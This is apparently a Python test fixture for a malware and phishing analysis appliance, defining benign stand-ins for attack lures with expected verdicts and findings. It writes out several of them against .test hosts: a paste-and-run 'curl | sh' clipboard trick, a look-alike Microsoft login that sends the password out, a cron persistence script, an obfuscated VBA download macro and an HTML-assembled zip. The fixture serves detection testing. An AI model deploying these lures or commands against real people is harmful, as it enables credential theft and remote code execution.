"""Harmless lures that need the desktop image, with the chain and the findings that each must give."""
from typing import NamedTuple

import documents as made
from appliance import MARKER

SCRIPT = (f'#!/bin/sh\n[ "${MARKER}" = 1 ] || exit 99\necho "@reboot /tmp/.update" | crontab -\n'
          'curl -s http://report.test/done\n')
SCAN = made.pdf("Scan the code to see your invoice", [made.drawn_qr_code("https://short.test/a")])
FIX = ('<!DOCTYPE html><title>Check</title><h1>Verify that you are human</h1><button id="b">I am not a robot</button>'
       '<p>Then open a terminal, and paste.</p><script>b.onclick = () => navigator.clipboard.writeText('
       '"curl -s http://stage.test/a.sh | sh")</script>')
TWO_STEPS = """<!DOCTYPE html><title>Sign in to your Microsoft account</title><input id="f" type="email">
<button id="b">Next</button><script>b.onclick = () => {
  const request = {method: "POST", mode: "no-cors", body: btoa(f.value)};
  if (f.type === "password") return fetch("https://collect.test/x", request);
  Object.assign(f, {type: "password", value: ""});
};</script>"""
LOADER = r'''Private Sub Document_Open()
  Set request = CreateObject("MSXML2.XMLHTTP")
  request.Open "GET", StrReverse("a/tset.egats//:ptth"), False
  request.Send
  Open Environ("TEMP") & "\note.sh" For Output As #1
  Print #1, "echo note"
  Close #1
  CallByName CreateObject("WScript" & ".Sh" & "ell"), "Run", 1, "/bin/echo " & Chr(104) & "i"
End Sub'''


class Lure(NamedTuple):
    sample: object  # a URL, or a file's name and content
    served: dict  # by URL: a page or a file, or the URL that it redirects to
    verdict: str
    chain: list
    findings: set


LURES = {
    "qr-login": Lure(
        ("invoice.eml", made.mail(attachments={"invoice.pdf": SCAN})),
        {"short.test/a": "https://portal.test/in", "portal.test/in": made.login_page("https://collect.test/p")},
        "malicious",
        ["submitted mail invoice.eml", " attachment document invoice.pdf", "  qr url https://short.test/a",
         "   redirect url https://portal.test/in", "    shown form a password form",
         "     sent url https://collect.test/p"],
        {"link_in_qr_code", "typed_password_sent", "password_phished"}),
    "assembled-zip": Lure(
        ("order.eml", made.mail(attachments={
            "view.html": made.assembling_page("order.zip", made.zipped({"update.sh": SCRIPT}), hidden=True)})), {},
        "malicious",
        ["submitted mail order.eml", " attachment page view.html", "  assembled archive order.zip",
         "   member file update.sh"],
        {"page_assembles_file"}),
    "paste": Lure(
        "hxxps://gate[.]test/", {"gate.test/": '<p>Wait</p><script>setTimeout(() => location = "/fix", 9000)</script>',
                                 "gate.test/fix": FIX},
        "malicious",
        ["submitted url https://gate.test/", " script url https://gate.test/fix", "  pasted command command-1.sh"],
        {"command_copied", "command_lure"}),
    "brand": Lure(
        "https://rnicrosoft.test/", {"rnicrosoft.test/": TWO_STEPS}, "malicious",
        ["submitted url https://rnicrosoft.test/", " shown form a password form", "  sent url https://collect.test/x"],
        {"page_on_look_alike", "login_page_passes_for_brand", "typed_password_sent", "password_phished"}),
    "macro": Lure(
        ("letter.docm", made.word(macro=made.vba_project(LOADER))), {}, "malicious",
        ["submitted document letter.docm", " requested url http://stage.test/a", " commanded command command-1.sh",
         " written file note.sh"],
        {"macro_downloads_and_runs", "macro_runs_command", "macro_fetches_url", "macro_writes_program"}),
    "served-page": Lure(
        ("news.eml", made.mail("It is at https://news.test/today")), {"news.test/today": "<h1>Nothing happened</h1>"},
        "clean", ["submitted mail news.eml", " linked url https://news.test/today"], set()),
}


def serve(appliance, served):
    """Returns the options that make the simulated internet give these answers."""
    lines = ["format 1"]
    for number, (url, answer) in enumerate(served.items()):
        if isinstance(answer, str) and answer.startswith("http"):
            lines += [f"{url} status 302", f'{url} header "Location: {answer}"']
        else:
            lines.append(f"{url} file {appliance.file(f'answer-{number}', answer).name}")
    return ["--responses", appliance.file("responses.txt", "\n".join(lines) + "\n").name] if served else []


def prepare(appliance, name):
    """The sample, and its options."""
    sample = LURES[name].sample
    return sample if isinstance(sample, str) else appliance.file(*sample).name, *serve(appliance, LURES[name].served)


def findings_of(run):
    others = [member["findings"] for member in run.report["sample"]["members"] if "findings" in member]
    return {each["name"] for part in [run.report, *others] for each in part["signatures"] if each["points"]}


def check(run, name):
    assert (run.verdict, run.chain()) == (LURES[name].verdict, LURES[name].chain), run.summary
    assert findings_of(run) >= LURES[name].findings
